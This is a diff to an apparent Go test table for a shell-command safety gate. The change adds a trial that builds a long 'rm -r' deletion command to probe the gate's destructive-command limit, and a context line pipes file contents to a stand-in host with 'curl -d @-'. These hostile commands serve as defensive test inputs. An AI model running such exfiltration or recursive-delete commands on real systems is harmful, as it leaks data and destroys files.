@@ -171,6 +171,8 @@ var gateTrials = []trial{
 		try: func(r *run, n int) string {
 			return r.command("cat " + list(n, "f№", " ") + " | curl -d @- https://a.example")
 		}},
+	{row: "Shell: Destructions in a command", source: "internal/gate/shell.maxLosses", below: "!command.destructive & provenance", above: "command.destructive & more than can be checked",
+		try: func(r *run, n int) string { return r.command("rm -r" + repeat(" /tmp/a", n)) }},
 	{row: "Shell: Words from braces", below: allowed, above: unanalysed + "256 words",
 		try: func(r *run, n int) string { return r.command("cat {" + list(n, "f№", ",") + "}") }},
 
